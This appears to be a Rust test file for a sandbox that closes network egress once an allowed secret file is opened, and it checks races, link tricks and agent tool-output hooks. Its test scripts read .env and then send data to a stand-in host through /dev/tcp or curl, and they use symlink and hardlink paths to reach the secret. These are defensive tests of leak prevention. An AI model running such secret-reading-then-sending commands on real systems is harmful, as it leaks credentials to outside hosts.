//! From the first opening of an allowed secret, nothing leaves.

use std::io::{Read, Write};
use std::net::TcpListener;
use std::sync::{Arc, Mutex};

use crate::support::{Run, Server, World, for_each_user, wait_until};
use crate::{at_pause, logged, pause_at};

const FLAGS: &[&str] = &[
    "--allow-secret=.env",
    "--allow-send=sink.example.com",
    "--tunnel=sink.example.com:7000",
    "--resolve=sink.example.com=127.0.0.1",
];
const GET: &str = "curl -sSf http://sink.example.com/";
const SECRET: &str = "q7Lw93ZxKv2Tn8RbYe51";

/// Records the bytes of each connection once it has ended, and answers each request's head.
#[derive(Clone, Default)]
struct Sink(Arc<Mutex<Vec<Option<Vec<u8>>>>>);

impl Sink {
    fn listen(&self, port: u16) {
        let (sink, listener) = (
            self.clone(),
            TcpListener::bind(("127.0.0.1", port)).unwrap(),
        );
        std::thread::spawn(move || listener.incoming().flatten().for_each(|s| sink.take_in(s)));
    }

    fn take_in(&self, mut stream: std::net::TcpStream) {
        let mut all = self.0.lock().unwrap();
        let (sink, number) = (self.clone(), all.len());
        all.push(None);
        std::thread::spawn(move || {
            let (mut bytes, mut piece) = (Vec::new(), [0; 4096]);
            while let Ok(count @ 1..) = stream.read(&mut piece) {
                bytes.extend(&piece[..count]);
                if bytes.ends_with(b"\r\n\r\n") {
                    let _ = stream.write_all(b"HTTP/1.1 200 OK\r\nContent-Length: 1\r\n\r\n\n");
                }
            }
            sink.0.lock().unwrap()[number] = Some(bytes);
        });
    }

    fn drain(&self) -> Vec<String> {
        wait_until("the connections to end", || {
            self.0.lock().unwrap().iter().all(Option::is_some)
        });
        let all = std::mem::take(&mut *self.0.lock().unwrap());
        all.into_iter()
            .map(|bytes| String::from_utf8(bytes.unwrap()).unwrap())
            .collect()
    }
}

/// Shell built-ins only, so that microseconds lie between the opening and the sending. All that is
/// sent after the opening is made of `~`.
const RACER: &str = r#"
file=$1 port=$2 kind=$3
say() { printf '%s HTTP/1.1\r\nHost: sink.example.com\r\n%b' "$1" "$2" >&3; }
dial() { exec 3<>/dev/tcp/$address/$port; }
read -r address _ < <(getent hosts sink.example.com)
dial; say 'GET /before' '\r\n'
read -r -N 39 -u 3 && echo connected
[ $kind != body ] || say 'POST /upload' 'Content-Length: 8\r\n\r'
[ $kind != body ] || printf '\n' >&3
read -r line < $file
case $kind in
    new) dial; say 'GET /~~~~' '\r\n' ;;
    open) say 'GET /~~~~' '\r\n' ;;
    body) printf '~~~~\r\n\r\n' >&3 ;;
esac
# Lives on until the proxy has passed it on or refused it.
read -r -u 3; [ $file = .env ] || sleep 0.3
"#;
const WAYS: [&str; 5] = ["80 open", "7000 open", "80 new", "7000 new", "80 body"];

fn race(times: usize) {
    let world = World::new();
    let sink = Sink::default();
    [80, 7000].into_iter().for_each(|port| sink.listen(port));
    world.write(".env", format!("TOKEN={SECRET}\n"));
    world.write("plain", "nothing\n");
    world.write("racer", RACER);
    let run = |file: &str, way: &str, view: &str| {
        let script = format!("exec bash racer {file} {way}");
        world
            .caged(&[FLAGS, &[view]].concat(), &script)
            .prints("connected");
        sink.drain()
    };
    for way in WAYS {
        assert!(
            run("plain", way, "--staged").concat().contains('~'),
            "{way} sends nothing anyway"
        );
    }
    for n in 0..times {
        let (way, view) = (WAYS[n % WAYS.len()], ["--staged", "--live"][n % 2]);
        let arrived = run(".env", way, view);
        assert!(
            arrived.len() == 1 && !arrived[0].contains('~'),
            "race {n}, {way} {view}: {arrived:?}"
        );
        if n % 100 == 99 {
            world.bare("rm -r ~/.local/state").ok();
        }
    }
}

#[test]
fn no_byte_wins_a_race_with_the_opening() {
    race(100);
}

#[test]
#[ignore = "slow: starts 10,000 cages"]
fn no_byte_wins_in_ten_thousand_races() {
    race(10_000);
}

fn with_secret(world: &World) -> Server {
    world.write(".env", format!("TOKEN={SECRET}\nPORT=3000\nKEY=changeme\n"));
    Server::hello("127.0.0.1:80")
}

#[test]
fn every_way_to_the_content_closes_egress_and_a_listing_does_not() {
    for_each_user(|world| {
        let server = with_secret(world);
        for view in ["--staged", "--live"] {
            let flags = [FLAGS, &[view]].concat();
            world.caged(&flags, &format!("ls -l .env && {GET}")).ok();
            assert!(logged(world, "touched_secret").is_empty());
            let before = server.requests().len();
            for read in [
                "cat .env",
                "ln -s $PWD/.env /tmp/link; cat /tmp/link",
                "ln .env twin && cat twin && rm twin || cat .env",
                "mv .env moved && cat moved && mv moved .env || cat .env",
                "cat /proc/self/cwd/.env",
            ] {
                let script = format!("{read}; {GET}");
                world
                    .caged(&flags, &script)
                    .fails()
                    .prints(SECRET)
                    .says("secret");
            }
            assert_eq!(server.requests().len(), before);
        }
    });
}

#[test]
fn an_idle_connection_is_cut_and_a_named_host_port_stays_open() {
    let world = World::new();
    let _server = with_secret(&world);
    let (_tunnel, _database) = (
        Server::hello("127.0.0.1:7000"),
        Server::hello("127.0.0.1:5432"),
    );
    let script = r#"exec bash -c 'exec 3<>/dev/tcp/sink.example.com/7000; printf "GET / HTTP/1.1\r\n\r\n" >&3
        read -u 3 && cat .env && { cat <&3; curl -sSf http://127.0.0.1:5432/ -o /dev/null; }'"#;
    world
        .caged(&[FLAGS, &["--host-port=5432"]].concat(), script)
        .ok()
        .prints(SECRET);
}

#[test]
fn the_host_may_read_the_secret_but_replacing_it_closes_egress() {
    let world = World::new();
    let server = with_secret(&world);
    let script = format!("{}; {GET}; {}; {GET}", pause_at("read"), pause_at("save"));
    let run = world.cage(&[FLAGS, &["--live"]].concat(), &script).start();
    at_pause(&world, "read", || drop(world.read(".env")));
    at_pause(&world, "save", || {
        drop(world.bare("echo A=2 > new && mv new .env").ok())
    });
    run.finish().fails();
    assert_eq!(server.requests().len(), 1);
}

#[test]
fn a_known_value_in_tool_output_closes_egress_and_a_placeholder_does_not() {
    let world = World::new();
    let server = with_secret(&world);
    let after = |output: &str| {
        let call = format!(
            r#"{{"hook_event_name":"PostToolUse","cwd":"/tmp","tool_name":"Bash","tool_input":{{"command":"ls"}},"tool_response":{{"stdout":"{output}"}}}}"#
        );
        world.caged(
            &FLAGS[1..],
            &format!("echo '{call}' | /run/blindado/bin/blindado hook; {GET}"),
        )
    };
    after("KEY=changeme on port 3000").ok();
    after(&format!("found {SECRET} in the history")).fails();
    assert_eq!(server.requests().len(), 1);
}
